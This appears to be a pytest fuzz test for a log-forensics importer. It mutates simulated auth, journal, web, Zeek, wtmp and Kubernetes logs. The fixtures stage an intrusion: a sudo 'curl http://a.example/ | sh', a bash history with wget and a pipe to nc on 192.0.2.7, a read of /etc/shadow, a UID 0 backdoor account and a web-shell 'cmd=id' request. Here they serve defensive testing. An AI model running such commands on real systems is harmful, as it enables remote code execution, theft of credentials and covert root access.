"""Mutated logs of services never crash an import, alone or beside an audit log. FUZZ_ROUNDS makes it longer."""

import json
import os
import random
from contextlib import suppress
from io import BytesIO

import pytest

from backtrail_graph.errors import BadInputError
from backtrail_ingest.logs.artifacts.formats.access_log import AccessLog
from backtrail_ingest.logs.artifacts.formats.syslog import Syslog
from backtrail_ingest.logs.formats.base import Format, Options
from backtrail_ingest.logs.report import Report
from backtrail_ingest.logs.run import ImportJob
from backtrail_ingest.logs.sources import Source
from bench.logs.writer import UNSET, Task
from tests.ingest.logs.artifacts import logs
from tests.ingest.logs.artifacts.test_formats import journal_entry
from tests.ingest.logs.artifacts.test_kubernetes import kubectl_exec
from tests.ingest.logs.artifacts.test_web_logs import FORMS
from tests.ingest.logs.examples import EXAMPLES, parsed
from tests.ingest.logs.test_fuzz import framed, mutated
from tests.ingest.logs.test_parsed_documents import EXPORTS, SERVICES, parsed_record

ROUNDS = int(os.environ.get("FUZZ_ROUNDS", 30))
PEER = "192.0.2.7"
ENDS = ("10.0.0.5", 5000, PEER, 443, "tcp")
MESSAGES = [
    logs.accepted(0, 400, "ann", PEER, method="publickey"),
    (0, "systemd-logind[9]: New session 1 of user ann."),
    (1, f"sshd[410]: message repeated 2 times: [ Failed password for root from {PEER} port 5 ssh2]"),
    logs.sudo(2, "ann", "/bin/sh -c 'curl http://a.example/ | sh'"),
    (3, "su[450]: + /dev/pts/0 www-data:root"),
    (4, "useradd[460]: new user: name=eve, UID=0, GID=0, home=/, shell=/bin/sh, from=/dev/pts/0"),
    (5, "crontab[470]: (ann) REPLACE (ann)"),
    (6, "CRON[480]: (ann) CMD (cd /tmp && ./x > out)"),
    (7, "dnsmasq[9]: query[A] a.example from 10.0.0.5"),
    (7, f"dnsmasq[9]: reply a.example is {PEER}"),
    logs.closed(9, 400, "ann"),
]
ORIGINALS = {
    "auth.log": logs.syslog(*MESSAGES),
    "journal.json": json.dumps(journal_entry(_UID="0")) + "\n",
    "journal.export": "".join(f"{name}={value}\n" for name, value in journal_entry().items())
    + "A\n\1\0\0\0\0\0\0\0a\n\n",
    "wtmp": (logs.utmp(2, 0) + logs.utmp(7, 1, 400, "ann", "pts/0", PEER) + logs.utmp(8, 2, 400)).decode("latin-1"),
    "access.log": logs.request(0, "127.0.0.1", "POST /x.php?cmd=id&b=aWQ%3D", rest=f' "{PEER}"') * 3,
    "web.log": "".join(f"{text}\n" for text, _, _ in FORMS.values()),
    "units.txt": "".join(f"Wed 2026-01-21 10:34:00 CET a b.scope[4]:{it.split(':', 1)[1]}\n" for _, it in MESSAGES),
    "verbose.txt": f"Wed 2026-01-21 10:34:00.0 UTC [s=a;i=1;t={logs.START * 10**6:x};x=b]\n"
    + "".join(f"    {name}={value}\n" for name, value in journal_entry().items()),
    "conn.log": logs.conn_log((0, *ENDS, 1.5, 10, 20, "SF")),
    "dns.log": logs.dns_log((0, *ENDS, 7, "a.example", PEER)),
    "dns.json": json.dumps(
        {"ts": logs.START, "query": "a.example", "answers": [PEER]}
        | dict(zip(("id.orig_h", "id.orig_p", "id.resp_h", "id.resp_p", "proto"), ENDS, strict=True))
    ),
    "root/.bash_history": f"cd /tmp\n#{logs.START}\nwget {PEER}/x -O y; mv y ~/z\nsudo tar xf a | nc {PEER} 9\n",
    "elastic.json": EXPORTS["documents"](SERVICES),
    "kibana.json": EXPORTS["fields"](SERVICES),
    "kibana.csv": EXPORTS["CSV"](SERVICES),
    "auditd.json": EXPORTS["documents"](map(parsed_record, EXAMPLES["audit"].splitlines())),
    "rows.json": json.dumps(
        {"fields": ["_raw", "_time"], "rows": [[f"Jan 21 10:34:00 web1 {MESSAGES[0][1]}", logs.START]]}
    ),
    "wtmp.db": logs.wtmpdb((1, 0, None, "reboot", "~", "6.12"), (3, 1, 9, "ann", "pts/0", PEER)).decode("latin-1"),
    "sudo.log": "Jan 21 10:34:00 : ann : TTY=pts/0 ; PWD=/ ; USER=root ;\n    COMMAND=/bin/cat\n    /etc/shadow\n" * 2,
    "relayed.log": "".join(f"7:Jan 21 10:34:09 relay Jan 21 10:34:00 web1 {text}\n" for _, text in MESSAGES),
    "notice.log": logs.zeek("notice", "note msg", (0, *ENDS, "Scan::Port_Scan", "a scan"))
    + logs.conn_log((0, *ENDS, 1.5, 10, 20, "SF")),
    "kube-audit.log": "".join(json.dumps(event) + "\n" for event in kubectl_exec(0, "ann", [PEER], "command=id")),
}


@pytest.mark.parametrize("name", ORIGINALS)
def test_mutations(graph, log, lines, name):
    log.connect(log.spawn(Task(200, exe="/usr/sbin/apache2", uid=33, session=UNSET), 400, "/usr/bin/id"), 3, PEER, 443)
    graph.load(lines, host="web1")
    rng, batches = random.Random(name), []
    for round in range(ROUNDS):
        content = ORIGINALS[name].encode("latin-1")
        content = mutated(content, rng) if round else content  # a file of one line may survive no mutation
        with suppress(BadInputError):
            job = ImportJob([Source(name, stream=BytesIO(content))], Options(host="web1"))
            job.into_stream(lambda batch: batches.append(framed(batch)))
            if round % 10 == 0:
                job = ImportJob([Source(name, stream=BytesIO(content))], Options(host="web1"))
                job.into_store(graph.store, f"round {round}")
    assert any(batch.events for batch in batches)


@pytest.mark.parametrize(("name", "format"), [("auth.log", Syslog), ("access.log", AccessLog), ("web.log", AccessLog)])
def test_a_fast_path_gives_the_same_records_and_faults(monkeypatch, name, format):
    def parse(content):
        with suppress(BadInputError):
            report = Report()
            return [entry for _, entries in parsed([content], Options(), report) for entry in entries], report

    rng, sound = random.Random(name), ORIGINALS[name].encode() * 2
    contents = [sound, *(mutated(sound, rng) for _ in range(100))]
    fast = list(map(parse, contents))
    monkeypatch.setattr(format, "read_quickly", Format.read_quickly)
    assert fast[0][0]
    assert list(map(parse, contents)) == fast
